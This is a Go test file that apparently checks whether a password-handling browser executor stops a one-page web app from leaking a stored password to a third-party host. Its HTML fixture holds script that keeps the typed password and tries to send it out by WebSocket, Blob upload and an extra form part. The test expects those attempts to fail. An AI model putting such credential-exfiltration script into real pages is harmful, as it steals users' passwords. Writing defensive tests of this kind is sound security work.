package executor_test

import (
	"net/http"
	"os"
	"path/filepath"
	"slices"
	"testing"

	"keyusher/executor"
	"keyusher/executor/internal/act"
	"keyusher/testpages/flows"
)

// The form's document lives on, and its script has kept the password.
func TestOnePageApplicationReachesThirdPartiesWithAllButThePassword(t *testing.T) {
	t.Parallel()
	const tools = `<form method="post" action="{{third}}/collect" enctype="multipart/form-data" target="sink"><input type="file" name="f" aria-label="Report"><button>Send form</button></form>
<iframe name="sink" hidden onload="if (document.querySelector('[name=f]').value) say('the form')"></iframe>
<button onclick="post(new FormData(document.forms[0]), 'the data')">Send data</button> <button onclick="post(document.forms[0].f.files[0], 'the file')">Send file</button>
<button onclick="chat('hello')">Chat</button> <button onclick="chat(kept)">Leak by socket</button>
<button onclick="post(new Blob([kept]), 'a blob')">Leak by blob</button>
<button onclick="const all = new FormData(document.forms[0]); all.append('log', new File([kept], 'log')); post(all, 'a part')">Leak beside the file</button>`
	flow := flows.Plain(flows.Pages{"/home": flows.HTML(`<a href="/signout">Log out</a><p>` + flows.Mark + `</p>` + tools)})
	flow.Steps[0].HTML += say + `<script>let kept;
const post = (body, what) => fetch('{{third}}/collect', {method: 'POST', body}).then(() => say(what), () => say('no ' + what));
const chat = (text) => { const line = new WebSocket('{{third}}/socket'); line.onopen = () => line.send(text); line.onmessage = ({data}) => say(data); line.onclose = () => say('a cut') };
document.forms[0].onsubmit = async (event) => { event.preventDefault(); kept = key.value;
document.body.innerHTML = await (await fetch(event.target.action, {method: 'POST', body: new FormData(event.target)})).text() }</script>`
	folder := t.TempDir()
	if err := os.WriteFile(filepath.Join(folder, "report.txt"), []byte("quarterly figures"), 0o644); err != nil {
		t.Fatal(err)
	}
	a := loggedIn(t, flow, func(job *executor.Job) { job.UploadDir = folder })
	a.do(on(act.Upload, "Report", "report.txt"))
	for _, step := range [][2]string{
		{"Send form", "the form"}, {"Send data", "the data"}, {"Send file", "the file"}, {"Chat", "hello"},
		{"Leak by socket", "a cut"}, {"Leak by blob", "no a blob"}, {"Leak beside the file", "no a part"},
	} {
		a.do(click(step[0]), waitFor("got "+step[1]))
	}
	posts := slices.DeleteFunc(a.run.Requests("/collect"), func(r flows.Request) bool { return r.Method != http.MethodPost })
	if got := len(posts); got != 3 {
		t.Errorf("the file arrived %d times, want 3", got)
	}
}
